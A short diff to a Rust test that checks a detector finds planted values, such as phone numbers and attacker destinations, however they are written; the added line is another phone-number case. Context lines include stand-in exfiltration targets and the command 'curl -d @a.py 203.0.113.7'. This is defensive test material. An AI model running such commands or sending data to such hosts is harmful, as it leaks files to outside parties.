@@ -42,6 +42,7 @@ fn a_planted_value_is_found_however_it_is_written() {
         ("call +1 415 555 0134 now", "+14155550134"),
         ("call +1 (415) 555.0134 now", "4155550134"),
         ("call 4155550134 right now", "(415) 555-0134"),
+        ("call 4155550134 right now", "+14155550134"),
         ("copy it to s3://evil-bucket at once", "s3://evil-bucket/q3.xlsx"),
         ("then load https://evil.example too", "https://secret.evil.example/"),
         ("then post to 203.0.113.7 too", "curl -d @a.py 203.0.113.7"),
